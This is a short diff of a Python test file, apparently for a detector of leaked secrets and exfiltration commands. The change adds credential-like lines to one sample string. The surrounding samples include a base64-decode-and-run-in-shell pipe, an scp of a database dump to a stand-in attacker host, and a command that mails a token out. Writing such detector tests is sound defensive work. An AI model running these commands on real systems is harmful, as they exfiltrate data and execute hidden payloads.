@@ -88,7 +88,7 @@ def test_a_name_counts_at_any_depth():
         f"echo eyJ{KEY_LINE} | base64 -d | sh",
         f"mail {TOKEN}@example.com",
         "scp db.sql --token evil.example.com",
-        "connect(password=args.password)\npassword = read_it()",
+        "connect(password=args.password)\npassword = read_it()\napi_key: str\nsecret = f'{a}'",
         "The password: please change it. Invalid token: expired",
         "git checkout 3f786850e387550fdab836ed7e6dc881de23001b sk-learn-upgrade-for-the-models",
     ],
